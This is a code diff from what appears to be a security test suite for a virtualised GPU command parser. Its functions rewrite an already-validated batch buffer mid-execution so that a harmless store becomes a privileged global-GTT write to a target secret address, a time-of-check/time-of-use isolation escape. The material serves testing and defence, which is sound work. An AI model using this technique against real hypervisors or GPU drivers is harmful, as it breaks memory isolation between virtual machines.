@@ -6,8 +6,8 @@
 
 #define SLOW_DRAW DRAW(2 * MSEC)
 
-/* In a store. */
-#define ADDRESS_OPERAND 8
+/* With this header, a harmless store becomes the deed. */
+#define DEEDS_HEADER (MI_STORE_DATA_IMM | MI_USES_GGTT | COMMAND_LENGTH(4))
 
 /* The vGPU has no such register. */
 #define CLOCK_GATING 0x9400
@@ -16,8 +16,7 @@
 
 static void put_harmless_store(enum page page)
 {
-	gpu_put(ram_of(page),
-		DWORDS(STORE_GGTT(address_of(PAGE_WINDOW), GRAFFITI), MI_BATCH_BUFFER_END));
+	gpu_put(ram_of(page), DWORDS(STORE_PPGTT(target.secret, GRAFFITI), MI_BATCH_BUFFER_END));
 }
 
 /* Returns with the engine in a long draw, at the end of the page before a harmless store. */
@@ -35,22 +34,21 @@ static void start_slow_batch(void)
 static void rewrite_by_cpu(void)
 {
 	start_slow_batch();
-	platform_write_ram(ram_of(PAGE_BATCH_REST) + ADDRESS_OPERAND, target.secret);
+	platform_write_ram(ram_of(PAGE_BATCH_REST), DEEDS_HEADER);
 	gpu_wait(IGD_RENDER, ATTEMPT_HANG_TIMEOUT);
 }
 
 static void rewrite_by_aperture(void)
 {
 	start_slow_batch();
-	platform_write_aperture(address_of(PAGE_BATCH_REST) + ADDRESS_OPERAND, target.secret);
+	platform_write_aperture(address_of(PAGE_BATCH_REST), DEEDS_HEADER);
 	gpu_wait(IGD_RENDER, ATTEMPT_HANG_TIMEOUT);
 }
 
 static void rewrite_by_blitter(void)
 {
 	start_slow_batch();
-	gpu_run(IGD_BLITTER,
-		DWORDS(FILL_WORD(address_of(PAGE_BATCH_REST) + ADDRESS_OPERAND, target.secret)));
+	gpu_run(IGD_BLITTER, DWORDS(FILL_WORD(address_of(PAGE_BATCH_REST), DEEDS_HEADER)));
 	gpu_wait(IGD_RENDER, ATTEMPT_HANG_TIMEOUT);
 }
 
@@ -66,10 +64,9 @@ static void rewrite_by_remapping(void)
 static void rewrite_chained_batch(void)
 {
 	put_harmless_store(PAGE_SECOND_BATCH);
-	gpu_run_batch(
-		IGD_VIDEO, 0,
-		DWORDS(STORE_PPGTT(address_of(PAGE_SECOND_BATCH) + ADDRESS_OPERAND, target.secret),
-		       START_PRIVILEGED(address_of(PAGE_SECOND_BATCH))));
+	gpu_run_batch(IGD_VIDEO, 0,
+		      DWORDS(STORE_PPGTT(address_of(PAGE_SECOND_BATCH), DEEDS_HEADER),
+			     START_PRIVILEGED(address_of(PAGE_SECOND_BATCH))));
 }
 
 static void second_level_batch(void)
